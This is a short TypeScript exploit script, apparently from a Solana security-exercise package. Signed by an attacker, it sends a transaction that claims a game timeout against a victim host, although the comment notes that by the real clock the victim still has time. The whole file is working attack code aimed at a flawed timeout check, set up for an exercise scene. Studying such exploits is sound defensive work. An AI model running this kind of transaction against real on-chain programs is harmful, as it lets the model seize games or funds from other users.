import {
  SYSVAR_CLOCK_PUBKEY,
  sendAndConfirmTransaction,
  Transaction,
  TransactionInstruction,
} from "@solana/web3.js";
import type { SolanaScene } from "../../packages/exercises/src/attacks/solana.ts";

const TIMEOUT = 4;

// This claims a timeout by the real clock, which says that the victim still has time.
export async function attack(scene: SolanaScene): Promise<void> {
  const { connection, programId, game, attacker, victim } = scene;
  const timeout = new TransactionInstruction({
    programId,
    keys: [
      { pubkey: attacker.publicKey, isSigner: true, isWritable: true }, // the player
      { pubkey: game, isSigner: false, isWritable: true },
      { pubkey: victim, isSigner: false, isWritable: true }, // the host
      { pubkey: SYSVAR_CLOCK_PUBKEY, isSigner: false, isWritable: false },
    ],
    data: Buffer.from([TIMEOUT]),
  });
  await sendAndConfirmTransaction(connection, new Transaction().add(timeout), [attacker]);
}
